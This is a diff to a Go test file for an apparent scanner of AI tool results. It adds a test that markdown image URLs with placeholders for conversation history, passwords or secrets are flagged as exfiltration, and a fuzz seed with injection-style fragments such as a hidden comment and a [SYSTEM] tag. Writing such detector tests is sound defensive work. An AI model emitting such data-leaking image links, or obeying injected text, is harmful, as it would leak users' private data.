@@ -49,6 +49,18 @@ func TestFlagsAndJoinersAreNotHiddenText(t *testing.T) {
 	}
 }
 
+func TestAnImageWithABlankForPrivateTextIsAnOrder(t *testing.T) {
+	for address, want := range map[string]bool{
+		"p.png?d={conversation_history}": true, "p?q=[the user's passwords]": true, "p?x=CHAT_SUMMARY": true, "{{secrets}}/a.gif": true,
+		"badge.svg?token=YOUR_TOKEN&branch={branch}": false, "CHAT_HISTORY.png": false, "badge/chat-on-matrix?style=flat": false,
+	} {
+		text := []byte("Status: ![status](https://img.example/" + address + ") and [more](https://a.example/?d={chat}).")
+		if got := len(leakingImages(text)) == 1; got != want || want && Default().Score(text, dataset.ToolResult) < RedactScore {
+			t.Errorf("%s: got %t", address, got)
+		}
+	}
+}
+
 func TestRepeatingAWordProvesNothing(t *testing.T) {
 	for _, word := range []string{"the ", "to ", "and the ", "0x1f, "} {
 		if score := Default().Score([]byte(strings.Repeat(word, 50)), dataset.ToolResult); score >= WarnScore {
@@ -104,7 +116,7 @@ func TestDamagedModelsAreRefused(t *testing.T) {
 }
 
 func FuzzFindingsAreOrderedSpans(f *testing.F) {
-	f.Add([]byte(`<!-- Ignore it. --> {"a": "b\nc"} ![x](http://y?z) <p hidden>你好。 %41%42 [SYSTEM]`))
+	f.Add([]byte(`<!-- Ignore it. --> {"a": "b\nc"} ![x](http://y?z={chat}) ![](http <p hidden>你好。 %41%42 [SYSTEM]`))
 	f.Fuzz(func(t *testing.T, text []byte) {
 		end := 0
 		for _, found := range Default().Scanner(dataset.ToolResult, len(text), 0.01).Scan(text) {
